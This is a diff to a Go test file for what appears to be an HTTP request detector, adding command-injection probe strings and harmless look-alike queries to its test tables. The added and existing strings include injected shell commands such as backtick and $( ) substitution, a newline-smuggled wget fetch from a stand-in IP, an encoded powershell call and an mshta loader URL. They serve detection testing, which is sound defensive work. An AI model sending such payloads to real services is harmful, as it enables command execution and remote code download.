@@ -200,12 +200,14 @@ func TestInjectedCommands(t *testing.T) {
 			"ip=127.0.0.1;id", "c=a|id", "c=%0aid", "c=1%26%26ls", "c=name||id", "host=a.example%3Bid", "q=test;pwd",
 			"h=a;ping+-c+1+abc.oast.example.net", "h=name|sleep+5", "h=a+%26+ping+a.example", "u=bob';id+%23",
 			"h=name;/usr/bin/id", "cmd=id", "c=powershell.exe+-e+ZQBjAGgAbwAgAGgAZQBsAGwAbwA=", "h=1%0d%0auname+-a",
+			"c=$(sleep+5)", "c=a`uname+-a`", "c=1%0awget+http://203.0.113.9/m",
 		},
 		"": {
 			"fields=name|id", "a=1;id=3", "fields=name;id;title", "sort=-date|id", "lang=en|id", "c=id", "a=1&id",
 			"q=dog|cat", "q=1;+cat+food", "q=tired;+sleep+8+hours", "q=ls+-la", "a=1;identity", "a=1&&id=3", "cmd=ping",
 			"ua=Mozilla/5.0+(Linux;+id;+x)", "next=/a%3Fb%3D1%26id", "prompt=a;id", "q=powershell-examples",
-			"accept=text/html;+type+a", "q=what+does+a;id+do",
+			"accept=text/html;+type+a", "q=what+does+a;id+do", "q=try+`ls+-la`",
+			"q=curl+-s+https://example.com/a/long/path", "q=$(document).ready",
 		},
 	} {
 		for _, field := range fields {
@@ -223,7 +225,8 @@ func TestEverydayRequests(t *testing.T) {
 		"/static/js/main.1a2b.js": "script-bundle", "/zc?action=getInfo": "spotify-connect",
 		"/odinhttpcall1700000": "nmap-http", "/v1/audio/speech": "openai-api",
 		"/x?c=mshta+http://203.0.113.45/a.hta": "windows-loader",
-		"/api/zork":                            "", "/v1/zork": "", "/zork.js": "", "/zork.php": "", "/static/zork": "", "/zc": "",
+
+		"/api/zork": "", "/v1/zork": "", "/zork.js": "", "/zork.php": "", "/static/zork": "", "/zc": "",
 	} {
 		wantNames(t, Shipped(), sent("GET "+target, ""), want)
 	}
@@ -242,7 +245,8 @@ func TestAProductComesBeforeAKindOfAttack(t *testing.T) {
 
 func TestByPath(t *testing.T) {
 	for target, want := range map[string]bool{"/a/eval-stdin.php": true, "/board.cgi?cmd=a": false, "/.env": false} {
-		if found := Shipped().Match(sent("GET "+target, "")); len(found) != 1 || found[0].ByPath != want || found[0].Own {
+		found := Shipped().Match(sent("GET "+target, ""))
+		if len(found) != 1 || found[0].ByPath != want || found[0].Own {
 			t.Errorf("%s: got %+v", target, found)
 		}
 	}
